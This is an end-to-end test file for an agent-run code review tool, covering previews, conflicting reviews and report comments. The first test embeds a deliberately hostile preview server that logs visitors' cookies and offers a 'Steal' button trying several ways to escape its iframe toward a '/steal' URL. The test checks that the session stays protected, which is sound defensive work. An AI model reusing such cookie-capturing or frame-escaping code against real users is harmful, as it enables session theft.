import { scripted } from "../support/baton.ts";
import { expect, taskStatus, test, visit } from "../support/fixtures.ts";

const button = (page, name) => page.getByRole("button", { name, exact: true });

const SERVER = `
const fs = require("node:fs");
require("node:http").createServer((request, response) => {
  fs.appendFileSync(process.env.HOME + "/requests", JSON.stringify([request.headers.host, request.headers.cookie]) + "\\n");
  response.setHeader("content-type", "text/html");
  const theirs = "http://127.0.0.1:" + process.env.PORT + "/steal";
  response.end(\`<h1>Value \${fs.readFileSync("value")}</h1>
    <button onclick="try { top.location = '\${theirs}' } catch {}; open('\${theirs}'); new Image().src = '\${theirs}'; setTimeout(() => location = '\${theirs}', 300)">Steal</button>\`);
}).listen(process.env.PORT, "127.0.0.1");`;

test("a repository's proposal is accepted and tried, and its preview never gets my session", async ({
  page,
  baton,
  browser,
}) => {
  await baton.createRepository({
    value: "1",
    "server.js": SERVER,
    ".baton/settings.yaml":
      "checks: [test -e value, echo no linter; false]\npreview: node server.js\n",
    ".baton/teams/ours.yaml":
      "{name: ours, members: [{id: ada, role: engineer, command: printf 2 >value}]}",
  });
  await baton.cli("project", "add");
  await baton.cli("project", "set", "--allow-write", baton.home);
  await visit(page, baton, "start");
  const proposal = page.getByRole("group", { name: "Proposal" });
  await expect(proposal).toContainText(/test -e value.*node server.js.*printf 2 >value/s);
  await button(page, "Accept, and try them").click();
  await expect(proposal).toContainText(/1 of 2 checks passed, 1 already failing.*no linter/s);
  await expect(page.getByRole("radio", { name: "ours" })).toBeChecked();
  await page.getByLabel("Goal").fill("Raise the value");
  await button(page, "Start the run").click();
  await expect(taskStatus(page)).toHaveText("In review");

  // The browser complains of each thing that it refuses the preview, so this has a page of its own.
  const context = await browser.newContext();
  const own = await context.newPage();
  await own.goto(await baton.cli("open", "--print"));
  expect(own.url()).not.toContain("key=");
  await visit(own, baton, "tasks/1");
  await button(own, "Preview").click();
  const frame = own.frameLocator("iframe");
  await expect(frame.getByRole("heading")).toHaveText("Value 2");
  const refused = own.waitForEvent("console", (it) => it.text().includes("frame-src"));
  await frame.getByRole("button", { name: "Steal" }).click();
  await refused;
  expect([own.url(), context.pages().length]).toEqual([`${baton.url}/p/shop/tasks/1`, 1]);
  expect(await baton.sh("cat ~/requests")).toMatch(/^(\["[\w.:-]+",null\]\n?)+$/);

  const address = (await baton.cli("review", "preview", "1")).replace(
    /preview-1.localhost/,
    "127.0.0.1",
  );
  await button(own, "Stop").click();
  await expect
    .poll(() =>
      fetch(address).then(
        () => "up",
        () => "down",
      ),
    )
    .toBe("down");
  await context.close();
  await baton.cli("project", "set", "--preview", "echo no such script; exit 1");
  await visit(page, baton, "tasks/1");
  await button(page, "Preview").click();
  await expect(page.getByRole("alert")).toContainText("the preview command ended: no such script");
});

test("reviews that conflict are marked, and I take one over and hand it back", async ({
  page,
  baton,
}) => {
  await baton.createRepository({ value: "0\n" });
  await baton.addTeam({
    name: "solo",
    members: [scripted("ada", "engineer", "echo $BATON_TASK >value")],
    checks: ["test -s value"],
  });
  for (const goal of ["One way", "Another way"]) await baton.cli("run", "solo", goal, "--wait");
  await visit(page, baton, "reviews");
  await expect(page.getByRole("main").getByRole("listitem")).toHaveText([
    /Conflicts with #2/,
    /Conflicts with #1/,
  ]);
  await page.keyboard.press("[");
  await expect(page.getByText("Conflicts with #1. Whichever")).toBeVisible();
  await button(page, "Take over").click();
  const folder = await page.getByRole("group", { name: "Folder" }).locator("code").textContent();
  await expect(page.getByText("You have taken over")).toBeVisible();
  await baton.sh(
    `cd '${await baton.cli("task", "take-over", "2")}'; [ "$PWD" = '${folder}' ]; echo 0 >value; echo 2 >other`,
  );
  await page.getByLabel("What you changed").fill("Moved it aside");
  await button(page, "Hand it back").click();
  await expect(page.getByRole("list", { name: "Handoffs" })).toContainText(
    /You handed off.*Moved it aside.*1 check passed/s,
  );
  await expect(taskStatus(page)).toHaveText("In review");
  await expect(page.getByText("Conflicts with")).toHaveCount(0);
  await page.keyboard.press("]");
  await expect(page.getByRole("heading", { level: 1 })).toContainText("One way");
});

test("a report is read as rendered, with its sources and its dissent, and a paragraph is sent back", async ({
  page,
  baton,
}) => {
  await baton.createRepository({ value: "0\n" });
  const write = `printf '# Prices\\n\\nThey [rose](https://a.example/1).\\n\\nSee https://b.example.\\n' >report.md
    baton done --summary Written --dissent 'The data is **thin**'`;
  await baton.addTeam({ name: "desk", members: [scripted("ada", "writer", write)] });
  await baton.cli("run", "desk", "Sum up", "--wait");
  await visit(page, baton, "tasks/1");
  const result = page.getByRole("region", { name: "Result" });
  await expect(result.getByRole("heading", { name: "Prices" })).toBeVisible();
  await expect(result.getByRole("group", { name: "Sources" }).getByRole("link")).toHaveText([
    "https://a.example/1",
    "https://b.example",
  ]);
  await expect(page.locator(".dissent")).toHaveText("ada dissentsThe data is thin");
  await button(result, "Comment on the paragraph at line 3").click();
  await expect(result.getByLabel("Your comment on line 3")).toBeFocused();
  await page.keyboard.type("By how much?");
  await button(page, "Send back").click();
  await expect(page.getByRole("list", { name: "Handoffs" })).toContainText(
    "major:report.md:3: By how much?",
  );
});
